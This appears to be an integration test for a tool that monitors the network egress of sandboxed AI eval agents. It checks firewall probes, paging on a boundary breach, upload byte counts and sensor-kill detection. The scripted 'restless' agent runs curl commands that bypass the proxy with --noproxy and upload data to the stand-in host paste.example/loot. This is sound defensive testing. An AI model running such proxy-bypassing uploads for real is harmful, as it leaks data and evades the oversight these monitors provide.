"""The whole chain on real parts, with no synthetic event. `make drill` prints its figures."""

import time

import pytest
from playwright.sync_api import expect

from runwatch.paging.defanging import defanged
from tests.support.browser import chromium, chromium_path, part
from tests.support.docker_host import RUN, docker_host
from tests.support.evals import until_exists
from tests.support.processes import eventually

DIRECT = "curl -sS --noproxy '*'"
BREACH = f"{DIRECT} http://paste.example/hello"
FIRST_PART, SECOND_PART = 2_000_000, 1_000_000

TROUBLE = "SELECT DISTINCT rule, severity FROM alerts WHERE severity <> 'info'"
CHARTED = """() => {
    const chart = document.querySelector('[data-figure=egress]')
    const bars = chart.data.filter(trace => trace.name === 'paste.example (forbidden)')
    return chart.textContent.includes('MB / min') && bars.some(trace => trace.y.some(y => y > 0.5))
}"""


def test_the_drill(tmp_path, monkeypatch):
    if not chromium_path():
        pytest.skip("no Chromium on PATH: install it, or set RUNWATCH_CHROMIUM")
    monkeypatch.setenv("TZ", "UTC")  # dnsmasq logs local time
    with docker_host(tmp_path) as host, chromium() as browser:
        drill = Drill(host, browser.new_page(viewport={"width": 1920, "height": 1080}))
        drill.the_firewall_holds()
        to_page_s = drill.a_rule_is_removed()
        received, counted = drill.a_slow_upload()
        to_blind_s = drill.the_sensor_is_killed()
    print(
        f"\nBreach to page:  {to_page_s:.2f} s (target 5 s)"
        f"\nUpload:          {counted:,} bytes counted, {received:,} received:"
        f" {counted / received - 1:+.2%} (target 5%)"
        f"\nKill to blind:   {to_blind_s:.1f} s"
    )


class Drill:
    def __init__(self, host, page):
        self.host, self.page, self.receiver = host, page, host.site.receiver
        self.server = host.start_monitor(
            f'[[source]]\nname = "second"\npath = "{host.folder}/second-*.jsonl"\n'
        )
        self.sensor = host.start_sensor(host.site.host, "gateway", *host.kafka.flags())
        # A second witness, with a table of its own. It tracks only once a rule needs it to.
        watched = host.site.sandboxes["10.20.0.15"]
        watched.nft(
            "table inet t { chain c { type filter hook output priority 0; ct state new; }; }"
        )
        self.second = host.start_sensor(watched, "second")
        (host.folder / "patch").write_bytes(bytes(200_000))
        zeros = [f"head -c {size} /dev/zero" for size in (FIRST_PART, SECOND_PART)]
        self.eval = host.start_eval(
            careful=[
                self._until("begin"),
                f"curl -sS -T {host.folder}/patch http://git.example.org/patch",
                "curl -sS http://paste.example/",
                self._until("charted"),
            ],
            restless=[
                self._until("begin"),
                f"{DIRECT} http://paste.example/early; touch {host.folder}/tried",
                self._until("opened"),
                BREACH,
                self._until("paged"),
                f"({zeros[0]}; {self._until('charted')}; {zeros[1]})"
                f" | {DIRECT} --limit-rate 1M -T - http://paste.example/loot",
                self._until("over"),
            ],
        )
        for started in (self.sensor, self.second, self.server):
            started.ready()
        page.goto(self.server.link)

    def the_firewall_holds(self):
        rows = self.server.rows
        observed = {"outside.example:80": "blocked", "git.example.org:80": "reachable"}
        assert self.host.probe(self.server) == (0, observed)
        eventually(lambda: not self._objections())
        self._let("begin")
        careful = "FROM connections WHERE agent LIKE 'careful#1%' AND action_input LIKE 'curl%'"
        seen = [("git.example.org", "allowed"), ("paste.example", "denied")]
        named = f"SELECT host, verdict {careful} AND host IS NOT NULL ORDER BY 1"
        eventually(lambda: rows(named) == seen, 90)
        eventually((self.host.folder / "tried").exists)
        # The sensor saw the upload too, on its way to the proxy.
        eventually(lambda: rows(f"SELECT 1 {careful} AND dest_port = 3128 AND bytes_out > 200000"))
        assert rows("SELECT sum(bytes_out) FROM egress") == [(pytest.approx(200_000, rel=0.05),)]
        assert self.receiver.received == {"/patch": 200_000}
        assert "/early" not in self.receiver.asked_at

        denied = part(self.page, "destinations").locator("tr", has_text="paste.example")
        expect(denied).to_contain_text("denied")
        # Writing to an allowed place is worth a look, and no page.
        eventually(lambda: rows(TROUBLE))
        assert (rows(TROUBLE), self.host.pager.attempts) == ([("outside-write", "warning")], [])

    def a_rule_is_removed(self):
        self.host.remove_forward_rule()
        status, observed = self.host.probe(self.server)
        assert (status, observed["outside.example:80"]) == (1, "reachable")
        eventually(lambda: self._pages("boundary-open", "outside[.]example"))
        # The probe tests the monitoring too: what got through, the sensor must have reported.
        witnessed = "FROM probes WHERE expected <> observed AND 'gateway' IN seen_by"
        eventually(lambda: self.server.rows(witnessed))
        assert "last probe" in self._objections()

        self._let("opened")
        [paged] = eventually(lambda: self._pages("boundary-breach", "paste[.]example"))
        [(agent,)] = self.server.rows("SELECT agent FROM agents WHERE agent LIKE 'restless#1%'")
        assert defanged(f"agent {agent} reached paste.example") in paged.json["title"]
        assert f"of run {RUN}\n" in paged.text
        assert f"\nCommand: {defanged(BREACH)}\n" in paged.text
        expect(part(self.page, "banner")).to_contain_text("CRITICAL")
        return paged.at - self.receiver.asked_at["/hello"]

    def _objections(self):
        answer = self.server.request("GET", "/api/v1/boundary", params={"run": RUN}).json()
        return [point["topic"] for point in answer["points"] if point["grade"] == "fail"]

    def a_slow_upload(self):
        rows = self.server.rows
        self._let("paged")
        self.page.wait_for_function(CHARTED)
        assert "/loot" not in self.receiver.finished

        self._let("charted")
        eventually(lambda: "/loot" in self.receiver.finished)
        received = self.receiver.received["/loot"]
        assert received == FIRST_PART + SECOND_PART
        each = f"SELECT sensor FROM network WHERE bytes_out >= {received} ORDER BY 1"
        eventually(lambda: rows(each) == [("gateway",), ("second",)])
        [(counted,)] = rows("SELECT sum(bytes_out) FROM egress WHERE destination = 'paste.example'")
        assert counted == pytest.approx(received, rel=0.05)
        return received, counted

    def the_sensor_is_killed(self):
        assert self.server.rows("SELECT title FROM alerts WHERE rule = 'blind'") == []
        self.sensor.kill()
        killed = time.monotonic()
        expect(part(self.page, "banner")).to_contain_text("blind")
        to_blind_s = time.monotonic() - killed
        expect(part(self.page, "alerts")).to_contain_text("sensor gateway is silent")
        self._let("over")
        self.eval.wait()
        return to_blind_s

    def _until(self, moment):
        return until_exists(self.host.folder / moment)

    def _let(self, moment):
        (self.host.folder / moment).touch()

    def _pages(self, rule, place):
        titled = ((it, it.json["title"]) for it in self.host.pager.taken)
        return [it for it, title in titled if f" {rule}: " in title and place in title]
